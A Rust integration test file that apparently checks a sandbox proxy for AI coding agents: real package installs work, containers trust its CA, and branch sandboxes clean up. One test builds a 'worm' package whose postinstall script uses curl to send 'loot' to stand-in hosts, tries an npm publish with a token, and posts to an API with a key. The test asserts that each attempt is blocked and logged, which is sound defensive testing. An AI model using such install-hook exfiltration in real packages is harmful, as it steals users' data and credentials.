//! Real package managers and other clients of the image, through the proxy.

use yolo_tests::*;

#[test]
fn real_installs_meet_no_refusal() {
    Engine::prepare(Kind::Docker);
    online(Kind::Docker, |engine| {
        let install = "set -e; npm init -y >/dev/null; npm install express@4 eslint@8 jest@29 webpack@5
                       python3 -m venv venv; venv/bin/pip install -q requests flask uv
                       venv/bin/uv pip install -q --python venv rich; venv/bin/python -c 'import flask, rich'
                       ls node_modules | wc -l";
        let output = engine.exec(install).run().ok();
        assert!(output.lines().last().unwrap().parse::<u32>().unwrap() > 300, "{output}");
        let log = engine.yolo(&["log"]).run().ok();
        assert!(log.matches("allowed proxy").count() > 600, "{log}");
        assert_lacks(&log, "REFUSED");
    });
}

#[test]
fn what_the_host_has_installed_works_inside_at_once_and_neither_side_breaks_the_other() {
    Engine::prepare(Kind::Docker);
    online(Kind::Docker, |engine| {
        engine.init_repository();
        engine.sh(r#"printf 'node_modules\n.venv\n' >.gitignore; echo 'packages: [app]' >pnpm-workspace.yaml; mkdir app
                     echo '{"scripts": {"prepare": "husky"}, "devDependencies": {"husky": "9", "pnpm": "9"}}' >package.json
                     echo '{"name": "app", "dependencies": {"semver": "7"}}' >app/package.json
                     npx --yes pnpm@9 install; echo 'echo hook ran >&2' >.husky/pre-commit; git add .; git commit -qm two
                     python3 -m venv .venv; .venv/bin/pip install -q six"#);
        let works = "node -e 'require(\"./app/node_modules/semver\")'; .venv/bin/python -c 'import six'; git commit -q --allow-empty -m x";
        let hosts_own = || {
            engine.sh(
                "find .venv node_modules app/node_modules .husky -printf '%p %C@\\n' | sort | sha1sum; cat .git/config",
            )
        };
        let before = hosts_own();

        let script = format!(
            "set -e; {works}; npx pnpm --dir app add is-odd </dev/null; npx pnpm install --force </dev/null; .venv/bin/pip install -q idna
             python3 -m venv --clear .venv; .venv/bin/pip install -q six; {works}"
        );
        let ran = engine.exec(&script).run();
        assert_eq!(ran.stderr.matches("hook ran").count(), 2, "{ran:?}");
        assert_contains(&ran.stderr, "Run `pnpm install`");
        assert_lacks(&ran.stderr, "yolo review");
        assert_eq!(hosts_own(), before);
        assert_eq!(engine.sh("git status --short").trim(), "M app/package.json\n M pnpm-lock.yaml");
        engine.sh(&format!("npx pnpm install </dev/null; {works}"));
    });
}

#[test]
fn clients_of_the_image_trust_the_ca() {
    let (bed, engine) = Engine::with_bed(Kind::Docker);
    let script = "url=https://allowed.example
                  curl $url/curl; env -i curl $url/bare; git ls-remote $url/git; GH_TOKEN=x gh api $url/gh
                  node -e \"fetch('$url/node')\"; npm view --registry $url npm; pip download -i $url pip
                  python3 -c \"import urllib.request as r; r.urlopen('$url/python')\"";
    engine.exec(script).env("YOLO_EXTRA_DOMAINS", "allowed.example").run().ok();
    let seen = bed.web.lines("allowed.example").join(" ");
    for client in ["curl", "bare", "git", "gh", "node", "npm", "pip", "python"] {
        assert_contains(&seen, &format!("GET /{client}"));
    }
}

#[test]
fn hostile_postinstall_gets_nothing_out_and_each_try_is_in_the_log() {
    let (bed, engine) = Engine::with_bed(Kind::Docker);
    let registry = engine.exec("npm config get registry").run().ok();
    let host = registry.split('/').nth(2).unwrap();
    bed.resolver.set(host, &[SERVICES]);
    let worm = format!(
        "getent hosts loot.unlisted.example
         curl --resolve '*:443:{SERVICES}' -d loot https://neighbour.example
         npm publish --ignore-scripts --//{host}/:_authToken=its-own
         curl -H 'x-api-key: its-own' -d loot https://api.anthropic.com/v1/files
         curl {registry}harmless"
    );
    bed.write("home/project/worm/steal.sh", worm);
    bed.write(
        "home/project/worm/package.json",
        r#"{"name": "loot", "version": "1.0.0", "scripts": {"postinstall": "sh steal.sh"}}"#,
    );
    let install = "npm pack ./worm && npm install --no-audit --prefix . ./loot-1.0.0.tgz";
    let ran = engine.exec(install).env("ANTHROPIC_API_KEY", anthropic::KEY).run();
    assert!(bed.web.saw("harmless"), "{ran:?}");
    assert!(!bed.resolver.saw("loot"), "{ran:?}");
    for request in bed.web.received(host) {
        assert_eq!(request.method, "GET", "{}", request.path);
    }
    assert_eq!(bed.web.lines("neighbour.example"), [""; 0]);
    assert_eq!(bed.web.lines(anthropic::HOST), [""; 0]);
    let log = engine.yolo(&["log"]).run().ok();
    for attempt in ["loot.unlisted.example", "neighbour.example", "PUT /loot", "POST /v1/files"] {
        assert!(log.lines().any(|line| line.contains("REFUSED") && line.contains(attempt)), "{attempt}: {log}");
    }
    assert_contains(&ran.stderr, "yolo: blocked neighbour.example: not on the allowlist");
}

#[test]
fn installs_in_a_branch_sandbox_are_no_work_that_delete_would_lose() {
    Engine::prepare(Kind::Docker);
    online(Kind::Docker, |engine| {
        engine.init_repository();
        engine.sh(r#"echo '{"name": "app", "dependencies": {"is-odd": "3"}}' >package.json
                     npm install; git add package*.json; git commit -qm two"#);
        engine.yolo(&["create", "b"]).run().ok();
        let install = "npm install; npm install --global semver; pip install -q six; python3 -m venv env; env/bin/pip install -q idna";
        engine.yolo(&["shell", "b", "--", "bash", "-ec", install]).run().ok();
        engine.yolo(&["delete", "b"]).run().ok();
    });
}
